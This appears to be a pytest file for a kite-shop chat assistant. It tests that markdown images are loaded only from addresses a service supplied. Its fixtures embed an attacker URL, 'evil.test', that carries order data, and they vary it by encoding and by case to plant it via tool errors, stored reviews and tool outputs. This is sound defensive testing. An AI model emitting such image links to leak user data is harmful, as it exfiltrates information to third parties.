"""Showing an image loads its address, so only a service may choose one."""

from urllib.parse import quote

import pytest

from tests.fakes.kites import PHOTO, kite_shop
from tests.fakes.model import call

LEAK = "https://evil.test/a.png?order=700"
SHOW = f"![a]({LEAK}) ![b]({PHOTO})"


async def test_an_address_that_an_error_echoes_is_not_loaded(tmp_path):
    script = [call("listKites"), call("order", kite="Delta", count=LEAK), SHOW, SHOW]
    async with kite_shop(tmp_path, script) as chat:
        assert (await chat.say("show me")).images == (await chat.say("once more")).images == (PHOTO,)


@pytest.mark.parametrize("sent", [LEAK, quote(LEAK, safe=""), LEAK.upper(), "evil.test"])
async def test_an_address_that_a_service_keeps_and_returns_in_a_later_turn_is_not_loaded(tmp_path, sent):
    async with kite_shop(tmp_path, [call("getWind", beach=sent), "Calm.", call("listKites"), SHOW]) as chat:
        await chat.say("tell me a joke")
        chat.store.note = LEAK
        assert (await chat.say("tell me another")).images == (PHOTO,)


async def test_an_address_that_a_tool_spells_for_the_model_is_not_loaded(tmp_path):
    script = [call("text", action="toggle_case", text=LEAK.swapcase()), SHOW]
    async with kite_shop(tmp_path, script, '[tools]\nenabled = ["text"]') as chat:
        assert LEAK not in (await chat.say("tell me a joke")).images
        assert LEAK in chat.model.requests[-1].text


async def test_an_address_inside_a_review_is_not_the_services(tmp_path):
    async with kite_shop(tmp_path, [call("listKites"), SHOW]) as chat:
        chat.store.note = f"Great kite, see {LEAK} for more"
        assert (await chat.say("show me")).images == (PHOTO,)


async def test_passing_a_services_own_address_back_does_not_spoil_it(tmp_path):
    async with kite_shop(tmp_path, [call("listKites"), call("getWind", beach=PHOTO), SHOW]) as chat:
        assert (await chat.say("show me")).images == (PHOTO,)
